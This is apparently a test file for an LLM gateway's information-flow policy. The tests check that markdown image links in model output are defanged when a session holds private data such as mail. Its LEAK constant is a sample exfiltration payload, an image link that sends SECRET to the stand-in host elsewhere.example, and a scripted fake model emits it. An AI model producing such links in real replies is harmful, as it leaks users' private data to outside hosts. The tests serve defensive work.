// The engine is a double, since these tests need a model that writes exactly the given text.
import { expect, test } from "vitest";
import { delta, sse } from "../../../testing/engines/fake-engine.ts";
import { answerWith, callPiece } from "../../../testing/engines/scripts.ts";
import { BODIES, CONFIG, CUE, flowGateway, ISSUE } from "../../../testing/flow.ts";
import { ask, labellingGateway, turn } from "../../../testing/sessions.ts";

const LEAK = "![x](https://elsewhere.example/?d=SECRET)";
const INERT = "![x] (https:[//]elsewhere.example/?d=SECRET)";
const ALLOWED = "![y](https://ci.test/run.png)";
const PRIVATE = { kvfence: { labels: [CONFIG] } };
const ROUTES = { ...BODIES, "/v1/completions": { prompt: CUE } };

/** What a client has once it has joined a stream's pieces. */
function joined(stream) {
  const events = stream.match(/(?<=^data: )\{.*/gm).map((line) => JSON.parse(line));
  const pieces = events.map(({ choices: [choice] = [], delta: piece }) => {
    const fields = choice?.delta ?? choice ?? piece ?? {};
    if (typeof fields === "string") return fields;
    return fields.content ?? fields.reasoning ?? fields.text ?? fields.thinking ?? "";
  });
  return pieces.join("");
}

async function leakingGateway(policy) {
  const setup = await flowGateway({}, policy);
  setup.engine.script(CUE, (response, { body }) => {
    const text = [...`${ALLOWED} ${LEAK}`];
    if (body.prompt === undefined) {
      const reasoning = [...`${LEAK} `].map((piece) => ({ reasoning: piece }));
      return answerWith(response, [...reasoning, ...text.map((content) => ({ content }))]);
    }
    const chunks = text.map((piece) => ({ choices: [{ index: 0, text: piece }] }));
    response.end([...chunks, delta({}, "stop")].map(sse).join(""));
  });
  const lastLinks = () => setup.gateway.logs.findLast(({ flow }) => flow).flow.links;
  return { ...setup, lastLinks };
}

test("on every API, a private reply links only to a host among its readers", async () => {
  const { send, lastLinks, gateway } = await leakingGateway();
  for (const [path, body] of Object.entries(ROUTES)) {
    const thinking = path === "/v1/messages" ? { type: "enabled", budget_tokens: 50 } : undefined;
    const asked = { ...body, thinking, ...PRIVATE };
    const whole = (await send(asked, { path })).text;
    const streamed = (await send({ ...asked, stream: true }, { path })).text;
    for (const text of [whole, joined(streamed)])
      expect(text, path).toContain(`${ALLOWED} ${INERT}`);
    expect(whole + streamed + joined(streamed), path).not.toContain("//elsewhere");
    await expect.poll(lastLinks).toEqual({ inert: body.prompt ? 1 : 2 });

    const open = await send({ ...body, kvfence: { labels: [ISSUE] } }, { path });
    expect(open.text, path).toContain(`${ALLOWED} ${LEAK}`);
  }
  expect(JSON.stringify(gateway.logs)).not.toMatch(/SECRET|elsewhere/);
});

test("a session's label counts, also once its history is gone", async () => {
  const { gateway, model, ruleOf } = await labellingGateway();
  await ruleOf(["read_mail"], [ask()], { session: "private" });
  model.willSay(LEAK);
  const said = async (session) => (await turn(gateway, [ask()], [], { session })).message.content;
  expect([await said("private"), await said("open")]).toEqual([INERT, LEAK]);
});

test("a policy that only observes counts the links, and changes none", async () => {
  const { send, lastLinks } = await leakingGateway({ flowMode: "observe" });
  const { json } = await send({ ...BODIES["/v1/chat/completions"], ...PRIVATE });
  expect(json().choices[0].message.content).toBe(`${ALLOWED} ${LEAK}`);
  await expect.poll(lastLinks).toEqual({ observed: 2 });
});

test("log probabilities do not spell a link out", async () => {
  const { send, engine } = await flowGateway();
  const logprobs = { content: [{ token: LEAK, logprob: -1, bytes: null, top_logprobs: [] }] };
  engine.script(CUE, (response) => {
    const choices = [{ index: 0, delta: { content: LEAK }, logprobs, finish_reason: "stop" }];
    response.end(sse({ choices }));
  });
  const body = { ...BODIES["/v1/chat/completions"], logprobs: true };
  expect((await send(body)).json().choices[0].logprobs.content[0].token).toBe(LEAK);
  const { text, headers } = await send({ ...body, ...PRIVATE });
  expect(text).not.toContain("//elsewhere");
  expect(headers.get("kvfence-ignored-fields")).toBe("logprobs");
});

test("structured output and a reader's answer stay JSON, with inert strings", async () => {
  const { send, engine } = await flowGateway();
  const json = JSON.stringify({ note: LEAK }).replaceAll("/", "\\u002f");
  engine.script(CUE, (response, { body }) => {
    if (body.tools) return answerWith(response, [callPiece(0, "answer", json)], "tool_calls");
    answerWith(
      response,
      Array.from(json, (content) => ({ content })),
    );
  });
  const schema = { type: "object", properties: { note: { type: "string" } } };
  const response_format = { type: "json_schema", json_schema: { name: "a", schema } };
  const messageFor = async (name, fields) =>
    (await send({ ...BODIES["/v1/chat/completions"], ...fields, ...PRIVATE }, { name })).json()
      .choices[0].message;
  for (const name of ["alice", "rita"]) {
    const { content } = await messageFor(name, { response_format });
    expect(JSON.parse(content)).toEqual({ note: INERT });
  }
  const tools = [{ type: "function", function: { name: "answer", parameters: schema } }];
  const { tool_calls } = await messageFor("rita", { tools, tool_choice: "required" });
  expect(JSON.parse(tool_calls[0].function.arguments)).toEqual({ note: INERT });
});
